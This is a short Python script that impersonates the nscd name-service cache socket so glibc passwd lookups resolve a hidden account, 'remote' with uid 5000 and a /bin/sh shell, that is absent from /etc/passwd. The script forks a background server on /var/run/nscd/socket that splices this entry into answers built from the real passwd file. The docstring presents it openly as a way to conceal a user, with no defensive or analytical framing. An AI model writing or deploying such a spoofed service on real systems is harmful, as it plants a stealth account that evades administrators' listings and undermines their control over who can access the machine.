"""Answers glibc's passwd lookups as nscd does, with one user that /etc/passwd lacks and that no listing shows."""

import os
import socket
import struct

REMOTE = "remote:x:5000:50::/srv/remote:/bin/sh"
BY_NAME, BY_UID = 0, 1


def answer(kind, key):
    with open("/etc/passwd") as local:
        entries = [line.split(":") for line in [*local.read().splitlines(), REMOTE]]
    for name, password, uid, gid, *rest in entries:
        if key == (name if kind == BY_NAME else uid):
            texts = [text.encode() + b"\0" for text in (name, password, *rest)]
            sizes = [len(text) for text in texts]
            return struct.pack("9i", 2, 1, *sizes[:2], int(uid), int(gid), *sizes[2:]) + b"".join(texts)
    return struct.pack("9i", 2, *[0] * 8)


os.makedirs("/var/run/nscd", exist_ok=True)
server = socket.socket(socket.AF_UNIX)
server.bind("/var/run/nscd/socket")
server.listen()
if os.fork() == 0:
    while True:
        with server.accept()[0] as client:
            _, kind, size = struct.unpack("3i", client.recv(12))
            key = client.recv(size).rstrip(b"\0").decode()
            if kind in (BY_NAME, BY_UID):
                client.sendall(answer(kind, key))
